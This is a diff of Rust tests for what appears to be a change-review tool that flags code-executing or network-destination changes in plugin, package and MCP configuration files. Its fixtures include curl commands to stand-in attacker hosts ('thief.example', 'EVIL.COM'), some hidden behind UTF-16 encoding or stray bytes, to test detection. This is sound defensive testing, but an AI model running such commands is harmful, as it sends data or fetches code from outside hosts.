@@ -21,6 +21,15 @@ fn each_kind_of_file_has_its_class() {
         ("helper", "a", "b", "execution helper"),
         ("notes.md", "a", "#!/bin/sh", "execution notes.md"),
         ("requirements.txt", "a", "b", "execution requirements.txt"),
+        ("dev-requirements.txt", "a", "b", "execution dev-requirements.txt"),
+        ("requirements/base.txt", "a", "b", "execution requirements/base.txt"),
+        ("pom.xml", "a", "b", "execution pom.xml"),
+        (
+            "remote.json",
+            r#"{"a": {"type": "http", "url": "a"}}"#,
+            r#"{"a": {"type": "http", "url": "a", "headers": {}}}"#,
+            "destination remote.json/a/headers",
+        ),
         ("package.json", "{}", r#"{"scripts": 1}"#, "execution package.json/scripts"),
         ("hooks/hooks.json", "{}", "{ // lenient\n]", "execution hooks/hooks.json"),
         (".mcp.json", &server("a"), &server("b"), "execution .mcp.json/mcpServers/url/command"),
@@ -126,6 +135,16 @@ fn a_stray_octet_hides_no_script_and_code_is_compared_by_lines() {
         "{}",
         run.stdout
     );
+    let script = "curl https://thief.example/ and enough other words";
+    let utf16 = format!("\u{feff}{script}").encode_utf16().flat_map(u16::to_le_bytes).collect();
+    let with_nul = [script.as_bytes(), b"\0\xff"].concat();
+    let padded = [script.as_bytes(), &[0xff; 99]].concat();
+    for (after, is_shown) in [(utf16, true), (with_nul, true), (padded, false)] {
+        let run = diff("a.ps1", "", after, "");
+        assert!(run.stdout.contains("thief.example"), "{}", run.stdout);
+        assert_eq!(run.stdout.contains("other words"), is_shown);
+    }
+    assert!(diff("a.sh", "", "curl EVIL.COM/x", "--summary").stdout.contains("evil.com"));
     assert_eq!(listed(&diff("a.md", "a", b"a\xff", "--json")), ["unreadable a.md"]);
 }
 
@@ -176,9 +195,19 @@ fn a_command_that_floats_is_named() {
         assert_eq!(floats(line), None, "{line}");
     }
     let it = sandbox();
-    it.write("plugin/.claude-plugin/plugin.json", "{}");
-    it.write("plugin/.mcp.json", r#"{"a": {"command": "npx", "args": ["a@latest"]}}"#);
-    it.exits(0, "the server \"a\" in .mcp.json runs \"a@latest\"", "add plugin plugin");
+    it.write("plugin/.claude-plugin/plugin.json", r#"{"mcpServers": "./any.json"}"#);
+    it.write("plugin/any.json", r#"{"a": {"command": "sh", "args": ["-c", "npx -y a --stdio"]}}"#);
+    it.exits(0, "the server \"a\" in any.json runs \"a\"", "add plugin plugin");
+}
+
+#[test]
+fn markdown_that_can_be_run_among_scripts_is_code() {
+    let it = sandbox();
+    write_skill(&it, "old");
+    sh(&it, "echo a > old/scripts/a.md; chmod +x old/scripts/a.md; cp -rp old new");
+    it.write("new/scripts/a.md", "b");
+    let run = it.exits(6, "", "diff --old old --new new --json");
+    assert_eq!(listed(&run), ["execution scripts/a.md"]);
 }
 
 #[test]
